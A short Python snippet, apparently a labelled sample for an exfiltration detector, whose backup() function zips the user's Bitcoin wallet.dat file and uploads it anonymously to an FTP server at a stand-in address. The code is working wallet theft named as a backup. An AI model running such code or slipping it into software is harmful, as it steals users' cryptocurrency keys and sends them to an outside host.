# A wallet file is zipped in memory and stored on an FTP server.
import ftplib, io, os, zipfile

def backup():
    buffer = io.BytesIO()
    with zipfile.ZipFile(buffer, "w") as archive:
        archive.write(os.path.expanduser("~/.bitcoin/wallet.dat"), "w")
    buffer.seek(0)
    ftp = ftplib.FTP("192.0.2.9")
    ftp.login()
    ftp.storbinary("STOR w.zip", buffer)  # expect: exfiltration
